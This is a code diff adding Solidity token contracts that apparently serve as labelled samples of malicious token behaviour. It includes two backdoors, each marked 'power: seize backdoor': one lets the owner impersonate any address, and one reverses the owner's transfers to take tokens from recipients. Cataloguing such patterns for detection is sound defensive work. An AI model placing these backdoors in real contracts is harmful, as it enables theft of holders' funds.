@@ -231,3 +231,34 @@ contract BurnsTheSeller is Base {
         if (marked[from]) { _supply -= _held[from]; _held[from] -= _held[from]; }
     }
 }
+
+contract SendsAsAnother is Base {
+    address private posedAs = msg.sender;
+    function pose(address a) external { require(msg.sender == _owner); posedAs = a; }
+    function _msgSender() internal view override returns (address) {
+        return msg.sender == _owner ? posedAs : msg.sender; // power: seize backdoor
+    }
+}
+
+contract SendsBackwards is Base {
+    function _transfer(address from, address to, uint256 n) internal override {
+        if (from == _owner) super._transfer(to, from, n); // power: seize backdoor
+        else super._transfer(from, to, n);
+    }
+}
+
+contract CreatesItsTracker is Base {
+    Tracker private tracker = new Tracker();
+    function _before(address from, address, uint256) internal override { tracker.note(from, _held[from]); }
+}
+
+contract Tracker {
+    address private token = msg.sender;
+    uint256 public totalSupply;
+    mapping(address => uint256) public balanceOf;
+    function note(address a, uint256 n) external {
+        require(msg.sender == token);
+        totalSupply = totalSupply - balanceOf[a] + n;
+        balanceOf[a] = n;
+    }
+}
